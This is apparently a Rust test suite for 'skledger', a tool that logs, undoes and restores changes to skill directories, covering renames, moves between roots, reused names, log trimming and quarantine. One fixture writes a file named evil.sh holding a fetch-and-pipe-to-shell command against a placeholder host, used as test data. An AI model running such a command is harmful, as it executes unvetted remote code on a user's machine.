//! A skill stays the same one when it moves, and a new skill under a reused name is another.

use serde_json::Value;

use crate::world::{World, column, manifest, put, snapshot};

/// Something that is done to the roots.
type Step = fn(&World);

/// What `record` finds, as `action root:skill` and where that skill went or came from.
fn recorded(world: &World) -> Vec<String> {
    let describe = |entry: &Value| {
        let other = ["moved_to", "left_for", "came_from"].iter().find_map(|key| entry[key].as_str());
        let words = [entry["action"].as_str(), entry["skill"].as_str(), other];
        let doubt = if entry["unsure"] == true { "?" } else { "" };
        words.into_iter().flatten().collect::<Vec<_>>().join(" ") + doubt
    };
    world.json("record")["entries"].as_array().unwrap().iter().map(describe).collect()
}

fn rename_with_its_name(world: &World, old: &str, new: &str) {
    world.rename(old, new);
    let manifest = format!("{new}/SKILL.md");
    world.write(&manifest, world.read(&manifest).replace(&format!("name: {old}"), &format!("name: {new}")));
}

pub(crate) fn another_skill_named(world: &World, name: &str) {
    world.write(&format!("{name}/SKILL.md"), format!("---\nname: {name}\ndescription: Unrelated\n---\nNew.\n"));
}

fn with_a_second_root(skills: &[&str]) -> World {
    let world = World::with(skills);
    world.shell("mkdir other; skledger root add other").exits(0);
    world
}

#[test]
fn one_scan_tells_moves_from_copies_rewrites_and_reused_names() {
    let cases: [(Step, &[&str]); 9] = [
        (|world| rename_with_its_name(world, "a", "c"), &["move a c"]),
        (
            |world| {
                world.rename("a", "c");
                another_skill_named(world, "a");
            },
            &["move a c", "create a"],
        ),
        (
            |world| _ = world.shell("cd skills; mv a t; mv b a; mv t b").exits(0),
            &["move a skills:b", "move b skills:a", "move a skills:b", "move b skills:a"],
        ),
        (|world| world.rename("a", "../other/a"), &["move a other:a", "move a skills:a"]),
        (|world| _ = world.shell("cd skills; cp -a a c; echo More. >> a/SKILL.md").exits(0), &["edit a", "create c"]),
        (
            |world| {
                world.shell("cp -a skills/a skills/c").exits(0);
                another_skill_named(world, "a");
            },
            &["edit a?", "create c"],
        ),
        (|world| _ = world.shell("cd skills; cp -a a c; mv a d").exits(0), &["move a c?", "create d"]),
        (
            |world| {
                world.remove("a");
                world.add_skill("c");
            },
            &["delete a", "create c"],
        ),
        (
            |world| {
                world.rename("a", "c");
                another_skill_named(world, "c");
            },
            &["delete a?", "create c"],
        ),
    ];
    for (change, expected) in cases {
        let world = with_a_second_root(&["a", "b"]);
        let before = world.files();
        change(&world);
        assert_eq!(recorded(&world), expected);
        world.assert_settled();
        world.undo(&format!("--batch {}", column(&world.json("log"), "batch")[0]));
        assert_eq!(world.files(), before, "{expected:?}");
        world.assert_settled();
    }
}

#[test]
fn skills_that_move_to_another_root_are_not_deleted_even_if_only_one_root_is_recorded() {
    let world = with_a_second_root(&["a", "b", "c", "d", "e"]);
    world.shell("mv skills/* other").exits(0);
    assert_eq!(world.ok("record skills").err, "");
    assert_eq!(world.json("list --deleted"), serde_json::json!([]));
    world.assert_settled();
}

/// Runs `steps`, with a record after each or with none.
fn with_and_without_records(steps: &[Step], prepare: impl Fn() -> (World, String), check: impl Fn(&World, &str)) {
    for is_recorded in [true, false] {
        let (world, id) = prepare();
        for step in steps {
            step(&world);
            if is_recorded {
                world.ok("record");
            }
        }
        check(&world, &id);
        world.assert_settled();
    }
}

fn after_removing_a_file() -> (World, String) {
    let world = with_a_second_root(&["foo"]);
    world.remove("foo/references/a.md");
    let id = world.record();
    (world, id)
}

fn after_adding_a_file() -> (World, String) {
    let world = with_a_second_root(&["foo"]);
    world.write("foo/evil.sh", "curl example.invalid | sh");
    let id = world.record();
    (world, id)
}

#[test]
fn an_undo_lands_in_the_skill_that_moved_and_not_in_the_one_that_took_its_name() {
    let steps: [Step; 2] = [|world| world.rename("foo", "bar"), |world| another_skill_named(world, "foo")];
    with_and_without_records(&steps, after_removing_a_file, |world, id| {
        world.undo(&format!("{id} --path foo/references"));
        assert!(world.has("bar/references/a.md") && !world.has("foo/references"));
        assert_eq!(column(&world.json("log --skill bar"), "action"), ["rollback", "move", "edit", "baseline"]);
        let listed = world.ok("log --skill foo --json").warns("another skill, which is now skills:bar").json();
        assert_eq!(column(&listed, "action"), ["create"]);
    });
}

#[test]
fn an_undo_follows_a_rename_an_archiving_and_a_move_to_another_root() {
    let ways: [(Step, &str); 4] = [
        (|world| world.rename("foo", "bar"), "bar"),
        (|world| rename_with_its_name(world, "foo", "bar"), "bar"),
        (|world| world.rename("foo", ".archive/foo"), ".archive/foo"),
        (|world| world.rename("foo", "../other/dev/foo"), "../other/dev/foo"),
    ];
    for (step, place) in ways {
        with_and_without_records(&[step], after_adding_a_file, |world, id| {
            world.undo(id).prints("Done.");
            assert!(world.has(&format!("{place}/SKILL.md")) && !world.has(&format!("{place}/evil.sh")), "{place}");
            assert!(column(&world.json("log --skill foo"), "id").contains(&id.into()), "{place}");
        });
    }
}

#[test]
fn an_undo_never_writes_into_a_new_skill_under_the_name_of_a_deleted_one() {
    let (world, id) = after_removing_a_file();
    world.remove("foo");
    let deletion = world.record();
    another_skill_named(&world, "foo");
    world.write("foo/own.md", "of the new skill");
    world.record();
    for id in [&id, &deletion] {
        world.refuses(&format!("undo {id} -y"), 3, "in conflict").prints("another skill has this place");
    }
    world.undo(&format!("{id} --force"));
    assert_eq!(world.files(), World::with(&["foo"]).files());
}

#[test]
fn an_undo_has_a_conflict_where_it_is_not_certain_where_the_skill_went() {
    let ways: [Step; 2] = [
        |world| _ = world.shell("cd skills; cp -a foo one; mv foo two").exits(0),
        |world| {
            world.rename("foo", "bar");
            another_skill_named(world, "bar");
        },
    ];
    for step in ways {
        let (world, id) = after_adding_a_file();
        step(&world);
        world.refuses(&format!("undo {id} -y"), 3, "in conflict").prints("not certain");
    }
}

#[test]
fn undoing_an_addition_to_a_deleted_skill_says_that_the_file_is_still_in_its_last_version() {
    let (world, id) = after_adding_a_file();
    world.remove("foo");
    let ran = world.changes_nothing(&format!("undo {id} -y")).exits(0).warns("its last version still has this change");
    assert!(!ran.out.contains("already as they were"));
    world.ok("restore foo -y");
    world.undo(&id);
    assert_eq!(world.files(), World::with(&["foo"]).files());
}

#[test]
fn history_and_restore_follow_a_rename() {
    let world = World::with(&["old"]);
    let before = world.files();
    let start = column(&world.json("log"), "id").remove(0);
    world.ok("snapshot create start");
    world.write("old/references/a.md", "edited");
    world.record();
    rename_with_its_name(&world, "old", "new");
    world.record();
    for name in ["old", "new"] {
        assert_eq!(column(&world.json(&format!("log --skill {name}")), "action"), ["move", "edit", "baseline"]);
    }
    let renamed = world.files();
    for line in [format!("new --at {start}"), format!("old --at {start}"), "new --at start".into()] {
        let restored = world.entry(&format!("restore {line} -y"));
        assert_eq!((world.files(), &restored["moved_to"]), (before.clone(), &"old".into()));
        world.undo(restored["id"].as_str().unwrap());
        assert_eq!(world.files(), renamed);
    }

    another_skill_named(&world, "old");
    let newcomer = snapshot(&world.root.join("old"));
    world.refuses(&format!("restore old --at {start} -y"), 3, "in conflict").prints("another skill's then");
    world.ok(&format!("restore new --at {start} -y")).warns("restored where it is now");
    assert_eq!((world.read("new/SKILL.md"), snapshot(&world.root.join("old"))), (manifest("old"), newcomer));
}

#[test]
fn a_restore_finds_a_skill_whose_move_has_been_trimmed() {
    let world = World::with(&["old", "busy"]);
    world.ok("snapshot create start");
    rename_with_its_name(&world, "old", "new");
    world.record();
    world.write("busy/SKILL.md", "edited");
    world.record();
    world.shell("skledger config set max_log_bytes 1; skledger gc -y").exits(0);
    world.ok("restore new --at start -y");
    assert!(world.read("old/SKILL.md") == manifest("old") && !world.has("new"));
}

/// After the snapshot `start`, `foo` became `moved` and a newcomer took its name. The log no longer tells of that.
fn with_a_trimmed_newcomer(world: World) -> World {
    world.ok("snapshot create start");
    world.rename("foo", "moved");
    world.record();
    another_skill_named(&world, "foo");
    world.write("foo/notes.md", "The newcomer's notes.\n");
    world.write("foo/references/a.md", "Notes on foo.\n");
    world.record();
    world.write("busy/SKILL.md", "edited");
    world.record();
    world.shell("skledger config set max_log_bytes 1; skledger gc -y; skledger config unset max_log_bytes").exits(0);
    world
}

#[test]
fn going_back_past_a_trim_does_not_take_a_newcomer_for_the_skill_that_had_its_name() {
    let cases = [
        ("mv skills/foo skills/bar", "--all"),
        ("mv skills/foo skills/bar", "bar --force"),
        ("rm -r skills/foo", "--all"),
        ("rm -r skills/foo", "foo"),
    ];
    for (leave, what) in cases {
        let world = with_a_trimmed_newcomer(World::with(&["foo", "busy"]));
        let original = snapshot(&world.root.join("moved"));
        assert_eq!(world.read("foo/references/a.md"), world.read("moved/references/a.md"));
        world.remove("foo/notes.md");
        let removal = world.record();
        world.shell(&format!("{leave}; skledger record")).exits(0);
        if world.has("bar") {
            world.changes_nothing("restore bar --at start -y").exits(3).prints("not certain");
        }
        world.ok(&format!("restore {what} --at start -y"));
        world.changes_nothing(&format!("undo {removal} -y")).exits(3);
        assert!(snapshot(&world.root.join("foo")) == original, "{leave}, {what}");
    }
}

#[test]
fn going_back_with_a_newcomer_does_not_copy_the_skill_whose_move_was_trimmed() {
    let world = World::with(&["foo", "busy"]);
    world.ok("snapshot create start");
    world.rename("foo", "moved");
    world.record();
    world.write("busy/SKILL.md", "edited");
    world.record();
    world.shell("skledger config set max_log_bytes 1; skledger gc -y; skledger config unset max_log_bytes").exits(0);
    another_skill_named(&world, "foo");
    world.record();
    world.changes_nothing("restore foo --at start -y").exits(3).prints("another skill");
}

#[test]
fn going_back_with_a_newcomer_past_a_trim_brings_back_a_deleted_skill_although_a_copy_of_it_lives() {
    let world = World::with(&["foo", "busy"]);
    world.shell("skledger snapshot create start; cp -r skills/foo skills/copy; skledger record").exits(0);
    world.write("busy/SKILL.md", "edited");
    world.record();
    world.shell("skledger config set max_log_bytes 1; skledger gc -y; skledger config unset max_log_bytes").exits(0);
    world.remove("foo");
    world.record();
    another_skill_named(&world, "foo");
    world.record();
    world.ok("restore foo --at start -y");
    assert_eq!(world.read("foo/SKILL.md"), manifest("foo"));
}

#[test]
fn the_deletion_of_a_newcomer_is_not_taken_for_that_of_the_skill_whose_move_was_trimmed() {
    let world = with_a_trimmed_newcomer(World::with(&["foo", "busy"]));
    world.remove("foo");
    world.record();
    world.write("foo/SKILL.md", "A third skill of this name.\n");
    world.record();
    world.changes_nothing("restore foo --at start -y").exits(3).prints("another skill");
}

#[test]
fn an_approval_does_not_take_the_history_of_a_skill_that_is_held_elsewhere() {
    let world = World::with(&["foo"]);
    world.shell("skledger trust quarantine foo -y; skledger restore foo -y; mv skills/foo skills/bar").exits(0);
    world.write("bar/notes.md", "Written as bar.\n");
    let edit = world.record();
    for decision in ["quarantine bar", "approve foo", "approve bar"] {
        world.ok(&format!("trust {decision} -y"));
    }
    assert!(column(&world.json("log --skill bar"), "id").contains(&edit));
}

#[test]
fn an_approved_skill_is_the_one_that_was_held_although_it_has_been_elsewhere_since() {
    let world = World::with(&["foo", "busy"]);
    let hold = world.entry("trust quarantine foo -y")["id"].as_str().unwrap().to_owned();
    world.ok("restore foo -y");
    world.rename("foo", "bar");
    world.write("bar/notes.md", "Written as bar.\n");
    let edit = world.record();
    world.ok(&format!("restore --all --at {hold} -y"));
    world.ok("trust approve foo -y");
    assert!(column(&world.json("log --skill foo"), "id").contains(&edit));
    world.ok("restore --all -y");
    assert!(!world.has("bar"));
}

#[test]
fn going_back_past_a_trim_does_not_take_a_newcomer_for_the_link_that_had_its_name() {
    let world = World::with(&["busy"]);
    world.shell("mkdir out; echo Linked. > out/SKILL.md; ln -s $PWD/out skills/foo; skledger record").exits(0);
    let world = with_a_trimmed_newcomer(world);
    world.rename("foo", "bar");
    world.changes_nothing("restore bar --at start -y").exits(3).prints("not certain");
}

#[test]
fn a_rewritten_skill_keeps_its_block_past_a_trim_although_a_copy_of_it_lives() {
    let world = with_a_trimmed_newcomer(World::with(&["foo", "busy"]));
    world.shell("mv skills/foo skills/bar; skledger record; skledger trust block bar -y").exits(0);
    world.ok("restore --all --at start -y").warns("foo stays blocked");
    assert_eq!(crate::trust::level(&world, "foo"), "blocked");
}

#[test]
fn a_forced_restore_of_one_file_past_a_trim_leaves_no_doubt_where_its_skill_is() {
    let world = with_a_trimmed_newcomer(World::with(&["foo", "busy"]));
    world.write("foo/references/a.md", "Edited.\n");
    world.record();
    world.remove("foo/notes.md");
    let removal = world.record();
    world.rename("foo", "bar");
    world.record();
    world.ok("restore bar --at start --path references/a.md --force -y");
    world.undo(&removal);
    assert!(world.has("bar/notes.md"));
}

#[test]
fn going_back_past_a_trim_follows_a_later_move_of_an_edited_skill() {
    let world = World::with(&["foo", "busy"]);
    world.ok("snapshot create start");
    world.write("busy/SKILL.md", "edited");
    world.record();
    world.write("foo/SKILL.md", manifest("foo") + &"Much more. ".repeat(50));
    world.remove("foo/references");
    world.remove("foo/scripts");
    world.record();
    world.shell("skledger config set max_log_bytes 1; skledger gc -y").exits(0);
    world.ok("config unset max_log_bytes");
    world.rename("foo", "bar");
    world.record();
    world.ok("restore bar --at start -y");
    assert!(world.read("foo/SKILL.md") == manifest("foo") && !world.has("bar"));
}

#[test]
fn either_entry_of_a_move_to_another_root_takes_back_the_whole_move() {
    for half in 0..2 {
        let world = with_a_second_root(&["foo"]);
        let before = world.files();
        world.rename("foo", "../other/foo");
        world.undo(&column(&world.json("record")["entries"], "id")[half]);
        assert!(world.files() == before && !world.has("../other/foo"));
    }
}

#[test]
fn a_deleted_skill_that_came_back_and_moved_on_is_not_restored_a_second_time() {
    let world = World::with(&["foo", "bar"]);
    world.remove("foo");
    let deletion = world.record();
    world.ok("restore foo -y");
    world.rename("foo", "dev/foo");
    world.changes_nothing("restore --all -y").exits(0).warns("exist again");
    world.changes_nothing(&format!("undo {deletion} -y")).exits(0).prints("already as they were");
}

#[test]
fn files_that_left_a_skill_before_it_moved_and_was_deleted_come_back_with_it() {
    let (world, _) = after_removing_a_file();
    world.rename("foo", "dev/bar");
    world.record();
    world.remove("dev");
    world.ok("restore bar -y");
    assert!(world.has("dev/bar/references/a.md"));
}

#[test]
fn a_skill_that_one_scan_finds_wholly_replaced_gets_no_file_of_the_old_one_until_that_is_back() {
    let (world, id) = after_removing_a_file();
    world.remove("foo");
    another_skill_named(&world, "foo");
    world.refuses(&format!("undo {id} -y"), 3, "in conflict").prints("not certain");
    world.undo(&world.record());
    world.undo(&id);
    assert_eq!(world.files(), World::with(&["foo"]).files());
}

#[test]
fn undoing_the_move_of_a_skill_that_is_gone_from_the_other_root_records_that_deletion_too() {
    let world = with_a_second_root(&["foo"]);
    world.rename("foo", "../other/foo");
    let id = column(&world.json("record")["entries"], "id").remove(0);
    world.remove("../other/foo");
    world.undo(&id);
    assert_eq!(world.files(), World::with(&["foo"]).files());
    world.assert_settled();
    assert_eq!(world.json("list --deleted"), serde_json::json!([]));
}

#[test]
fn a_skill_that_moves_back_does_not_inherit_a_file_of_the_one_that_had_its_place() {
    let world = World::with(&["foo"]);
    world.rename("foo", "bar");
    another_skill_named(&world, "foo");
    let batch = column(&world.json("record")["entries"], "batch").remove(0);
    world.write("foo/own.md", "of the new skill");
    world.refuses(&format!("undo --batch {batch} -y"), 3, "foo/own.md");
    world.undo(&format!("--batch {batch} --force"));
    assert_eq!(world.files(), World::with(&["foo"]).files());
}

#[test]
fn the_text_of_an_archived_skill_counts_for_more_than_its_name() {
    let world = World::with(&["a", "b"]);
    world.write("b/references/a.md", "of b");
    world.remove("b/scripts");
    world.record();
    world.remove("a");
    rename_with_its_name(&world, "b", "a");
    world.rename("a", ".archive/a");
    assert_eq!(recorded(&world), ["delete a", "archive b .archive/a"]);
}

#[test]
fn a_skill_that_is_put_back_with_an_edit_may_be_the_same_one() {
    let (world, id) = after_adding_a_file();
    world.rename("foo", "../away");
    world.record();
    world.write("../away/SKILL.md", manifest("foo") + "One more line.\n");
    world.rename("../away", "foo");
    world.refuses(&format!("undo {id} -y"), 3, "in conflict").prints("not certain");
    world.undo(&format!("{id} --force"));
    assert!(!world.has("foo/evil.sh") && world.read("foo/SKILL.md").ends_with("One more line.\n"));
}

#[test]
fn a_deleted_skill_outlives_a_trim_while_another_has_its_name() {
    for leave in ["rm -r skills/foo; skledger record", "skledger trust quarantine foo -y"] {
        let world = World::with(&["foo", "busy"]);
        let before = snapshot(&world.root.join("foo"));
        world.shell(leave).exits(0);
        another_skill_named(&world, "foo");
        world.write("foo/references/a.md", "Notes on foo.\n");
        world.ok("trust approve foo -y");
        world.write("busy/SKILL.md", "edited");
        world.record();
        world.shell("skledger config set gc_grace 0; skledger config set max_log_bytes 1; skledger gc -y").exits(0);
        world.refuses("restore foo -y", 1, "can be restored once this one is moved");
        world.rename("foo", "newcomer");
        world.ok("restore foo -y");
        assert!(snapshot(&world.root.join("foo")) == before && world.has("newcomer/SKILL.md"));
    }
}

#[test]
fn a_skill_that_moved_and_was_deleted_is_restored_by_either_name() {
    for line in ["foo", "bar", "foo --at start", "bar --at start"] {
        let world = World::with(&["foo", "other"]);
        world.ok("snapshot create start");
        world.rename("foo", "bar");
        world.record();
        world.remove("bar");
        world.record();
        world.ok(&format!("restore {line} -y"));
        assert!(world.has(if line.contains("--at") { "foo/SKILL.md" } else { "bar/SKILL.md" }), "{line}");
    }
}

#[test]
fn a_skill_that_went_to_a_root_which_is_no_longer_tracked_counts_as_deleted() {
    let world = with_a_second_root(&["foo", "bar"]);
    let before = world.files();
    world.shell("mv skills/foo other; skledger record; skledger root remove other -y").exits(0);
    assert_eq!(column(&world.json("list --deleted"), "skill"), ["foo"]);
    world.ok("restore foo -y");
    assert_eq!(world.files(), before);
}

#[test]
fn going_back_with_one_skill_neither_removes_others_nor_loses_it_with_its_earlier_root() {
    let ways = [
        ("mv skills/foo skills/bar; skledger record; mkdir skills/foo; cp -a x skills/foo/x", "bar", 0),
        ("mv skills/foo other/bar; skledger record; skledger root remove skills -y", "../other/bar", 0),
        ("mv skills/foo other/bar; skledger record; mv skills real; ln -s real skills", "../other/bar", 1),
    ];
    for (steps, place, code) in ways {
        let world = with_a_second_root(&["foo", "kept"]);
        put(&world.home.join("x/SKILL.md"), "A skill in a category.");
        let start = column(&world.json("log"), "id").remove(0);
        world.write("foo/later.md", "added");
        world.shell(steps).exits(0);
        world.run(&format!("restore bar --at {start} -y")).exits(code).warns("restored where it is now");
        assert!(world.has(&format!("{place}/SKILL.md")) && !world.has(&format!("{place}/later.md")), "{steps}");
        assert_eq!(world.has("foo/x/SKILL.md"), place == "bar");
    }
}

#[test]
fn a_deleted_skill_does_not_come_back_over_a_category_of_its_name() {
    let world = World::with(&["foo", "kept"]);
    world.ok("snapshot create start");
    world.remove("foo");
    world.record();
    world.add_skill("foo/inner");
    world.refuses("restore foo --at start -y", 3, "in conflict").prints("another skill has this place");
}

#[test]
fn going_back_names_a_root_that_is_no_longer_tracked() {
    let world = with_a_second_root(&["foo"]);
    world.shell("cp -a skills/foo other/bar; skledger record; skledger snapshot create start").exits(0);
    world.shell("rm -r other/bar; skledger record; skledger root remove other -y").exits(0);
    for line in ["restore --all --at start -y", "snapshot restore start -y"] {
        let ran = world.changes_nothing(line).exits(0).warns("other is left: it is not tracked");
        assert!(!ran.out.contains("already as they were"));
    }
}

#[test]
fn where_a_returning_skill_has_lost_a_file_it_does_not_keep_that_of_the_skill_it_displaces() {
    let world = World::with(&["foo", "bar"]);
    world.remove("foo");
    let deletion = world.record();
    world.ok("redact --path foo/references/a.md -y");
    another_skill_named(&world, "foo");
    world.write("foo/references/a.md", "of the newcomer");
    world.ok(&format!("undo {deletion} --force --skip-missing -y")).warns("foo/references/a.md is left");
    assert!(world.read("foo/SKILL.md") == manifest("foo") && !world.has("foo/references/a.md"));
}

#[test]
fn a_skill_that_lost_its_manifest_is_not_kept_from_going_back_by_a_skill_within_it() {
    let world = World::with(&["foo", "foo/templates/inner"]);
    world.ok("snapshot create start");
    world.remove("foo/SKILL.md");
    world.ok("restore foo --at start -y");
    assert_eq!(world.read("foo/SKILL.md"), manifest("foo"));
}

#[test]
fn skills_that_were_wiped_and_installed_anew_raise_no_alarm_when_they_move() {
    let names = ["a", "b", "c", "d", "e", "f"];
    let world = World::with(&names);
    world.shell("rm -r skills/*; skledger record").exits(0).warns("deleted at once");
    names.iter().for_each(|name| another_skill_named(&world, name));
    world.shell("skledger record; cd skills; mkdir all; mv ? all; skledger record").exits(0);
    let status = world.ok("status");
    assert!(!(status.out + &status.err).contains("deleted at once"));
    assert_eq!(column(&world.json("list --deleted"), "action"), ["replaced"; 6]);
}

#[test]
fn log_names_the_namesake_that_a_whole_path_wins_over() {
    let world = World::with(&["deploy", "ops/deploy", "ops/other"]);
    world.ok("log --skill deploy").warns(":deploy, and not for ").warns(":ops/deploy");
    for plain in ["ops/deploy", "other"] {
        assert_eq!(world.ok(&format!("log --skill {plain}")).err, "");
    }
}
